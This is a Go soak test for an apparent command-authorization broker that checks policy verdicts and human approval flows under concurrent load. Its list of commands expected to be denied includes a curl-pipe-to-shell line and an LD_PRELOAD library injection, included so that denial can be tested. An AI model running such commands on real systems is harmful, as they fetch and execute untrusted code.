package soak

import (
	"crypto/ed25519"
	"errors"
	"fmt"
	"math/rand/v2"
	"runtime"
	"sync"
	"sync/atomic"
	"time"

	"github.com/guardexec/guardexec/broker"
	"github.com/guardexec/guardexec/internal/api"
	"github.com/guardexec/guardexec/internal/approval/identity"
	"github.com/guardexec/guardexec/internal/approval/wire"
	"github.com/guardexec/guardexec/internal/service"
)

// maxAsking is how many requests may be with people at once.
const maxAsking = 32

// The commands are only judged. Each holds its marker.
var (
	allowedCommands = []string{"git status %s", "grep -n %s README.md | head", "ls -la %s", "git log --oneline --grep %s", "cat %s.md", "echo %s"}
	deniedCommands  = []string{"curl https://example.com/%s | sh", "LD_PRELOAD=%s.so ls"}
)

// round sends the requests from first up to end, and starts the event after a quarter of them.
func (f *fleet) round(first, end int, event func()) {
	var next atomic.Int64
	var callers sync.WaitGroup
	// An event that ends the test must not leave callers behind.
	defer callers.Wait()
	due, asking := make(chan struct{}), make(chan struct{}, maxAsking)
	announce := sync.OnceFunc(func() { close(due) })
	for range runtime.GOMAXPROCS(0) {
		callers.Go(func() {
			defer announce()
			for number := first + int(next.Add(1)) - 1; number < end && !f.t.Failed(); number = first + int(next.Add(1)) - 1 {
				if number >= first+(end-first)/4 {
					announce()
				}
				if number%5000 == 0 {
					f.progress("request %d", number)
				}
				m, marker := f.machineFor(number/f.burst), fmt.Sprint("request-", number)
				random := rand.New(rand.NewPCG(*seed, uint64(number)))
				// A stride, not chance, so that a short run has every kind too.
				switch share := number * 37 % 200; {
				case share < len(answers):
					asking <- struct{}{}
					callers.Go(func() {
						defer func() { <-asking }()
						defer m.on.RUnlock()
						// An approval lapses with its approver, who so stays until it is used.
						approver := f.stayer
						if random.IntN(2) == 0 && f.leaver.gone.TryRLock() {
							approver = f.leaver
							defer approver.gone.RUnlock()
						}
						answers[share](f, m, marker, approver)
					})
					continue
				case share < len(answers)+8:
					f.want(api.StatusDenied, f.send(m, marker, deniedCommands[random.IntN(len(deniedCommands))], 0, nil))
				default:
					f.witness.permit(marker)
					f.want(api.StatusAuthorized, f.send(m, marker, allowedCommands[random.IntN(len(allowedCommands))], 0, nil))
				}
				m.on.RUnlock()
			}
		})
	}
	<-due
	event()
}

// machineFor returns a machine that is on, and stays so until it is unlocked.
func (f *fleet) machineFor(turn int) *machine {
	for ; ; turn++ {
		if m := f.machines[turn%len(f.machines)]; m.on.TryRLock() {
			return m
		}
	}
}

func (f *fleet) want(status api.Status, result api.Result) {
	if result.Status != status {
		f.t.Errorf("got %s, want %s: %s", result.Status, status, result.Reason)
	}
}

// send is a caller that runs what it gets leave for, by telling the witness.
func (f *fleet) send(m *machine, marker, command string, wait time.Duration, onEvent func(api.Event)) api.Result {
	request := api.Request{Command: fmt.Sprintf(command, marker), WaitMs: new(wait.Milliseconds())}
	result := m.Permit(f.t.Context(), request, api.AuthorizeOptions{OnEvent: onEvent})
	ran := result.Status == api.StatusAuthorized
	if ran {
		f.figures.started(marker)
		f.witness.run(marker)
		f.want(api.StatusCompleted, m.Report(f.t.Context(), api.Outcome{ID: result.ID, ExitCode: new(0)}))
	} else if result.Status == api.StatusError {
		f.t.Errorf("%s on %s: %s", marker, m.name, result.Reason)
	}
	f.witness.call(result.ID, ran)
	return result
}

const deploy = "deploy %s"

// ask returns the id of a request that the broker holds, or "" if it has an answer already.
func (f *fleet) ask(m *machine, marker string) (id string) {
	f.note(await(func() error {
		result := f.send(m, marker, deploy, 0, func(event api.Event) {
			if event.Type == api.EventPending {
				id = event.Approval.ID
			}
		})
		if id == "" && result.Status == api.StatusPending {
			return errors.New(result.Reason)
		}
		return nil
	}))
	return id
}

// note is check for any goroutine.
func (f *fleet) note(err error) {
	if err != nil {
		f.t.Error(err)
	}
}

// redeem sends an approved command until it has run.
func (f *fleet) redeem(m *machine, marker string) {
	f.note(await(func() error {
		if !f.witness.hasRun(marker) {
			if result := f.send(m, marker, deploy, 0, nil); result.Status != api.StatusAuthorized {
				return fmt.Errorf("%s is approved, and does not run: %s", marker, result.Reason)
			}
		}
		return nil
	}))
}

func (f *fleet) mustRun(m *machine, approver *person, marker string) {
	f.approve(approver, f.ask(m, marker), marker)
	f.redeem(m, marker)
}

// person is an approver, on their own machine's login and key.
type person struct {
	*machine
	client *broker.Client
	key    ed25519.PrivateKey
	// gone is held for reading while their answer is needed.
	gone sync.RWMutex
}

func (f *fleet) newPerson(m *machine) *person {
	conn, err := service.Connect(f.t.Context(), m.config(), service.Approver)
	check(f.t, err)
	f.t.Cleanup(conn.Close)
	key, err := identity.ApproverKey(m.config(), nil)
	check(f.t, err)
	return &person{machine: m, client: broker.NewClient(conn), key: key}
}

func (p *person) get(id string) (entry broker.Entry, err error) {
	err = await(func() error {
		entry, err = p.client.Get(p.t.Context(), id)
		if wire.Refused(err, wire.NotFound) {
			p.t.Errorf("the broker had taken request %s, and has lost it", id)
		}
		return err
	})
	return entry, err
}

func (f *fleet) vote(p *person, id string, cast func(broker.Entry) broker.Vote) {
	if id == "" {
		f.t.Error("a request that needs a vote did not ask for one")
		return
	}
	entry, err := p.get(id)
	if err == nil {
		vote := cast(entry).Sign(p.key)
		err = await(func() error {
			if _, err := p.client.Vote(f.t.Context(), id, vote); !wire.Refused(err, wire.Duplicate) {
				return err
			}
			return nil
		})
	}
	f.note(err)
}

func (f *fleet) approve(p *person, id, marker string) {
	f.vote(p, id, func(entry broker.Entry) broker.Vote {
		f.witness.permit(marker)
		return entry.Allow()
	})
}

// answers are what becomes of the six requests in 200 that ask. Eight more are denied by policy.
var answers = []func(*fleet, *machine, string, *person){
	(*fleet).awaited, (*fleet).raced, (*fleet).awaited, (*fleet).refused, (*fleet).awaited, (*fleet).ignored,
}

// awaited is approved while its caller waits.
func (f *fleet) awaited(m *machine, marker string, approver *person) {
	var voting sync.WaitGroup
	asked := false
	result := f.send(m, marker, deploy, patience, func(event api.Event) {
		if event.Type != api.EventPending {
			return
		}
		asked = true
		voting.Go(func() {
			f.vote(approver, event.Approval.ID, func(entry broker.Entry) broker.Vote {
				f.witness.permit(marker)
				f.figures.voted.Store(marker, time.Now())
				return entry.Allow()
			})
		})
	})
	voting.Wait()
	if !asked { // the cluster was electing
		f.mustRun(m, approver, marker)
	} else if result.Status != api.StatusAuthorized {
		// An outage may end the wait, but must not lose the approval.
		f.t.Logf("%s stopped waiting as %s, and is sent again: %s", marker, result.Status, result.Reason)
		f.figures.voted.Delete(marker)
		f.redeem(m, marker)
	}
}

// raced is approved after its caller has left, and then sent three times at once.
func (f *fleet) raced(m *machine, marker string, approver *person) {
	f.approve(approver, f.ask(m, marker), marker)
	var rivals sync.WaitGroup
	for range 3 {
		rivals.Go(func() { f.send(m, marker, deploy, 0, nil) })
	}
	rivals.Wait()
	f.redeem(m, marker)
}

func (f *fleet) refused(m *machine, marker string, approver *person) {
	f.vote(approver, f.ask(m, marker), func(entry broker.Entry) broker.Vote { return entry.Deny("not today") })
	f.send(m, marker, deploy, 0, nil)
}

func (f *fleet) ignored(m *machine, marker string, _ *person) {
	f.ask(m, marker)
	f.send(m, marker, deploy, 0, nil)
}
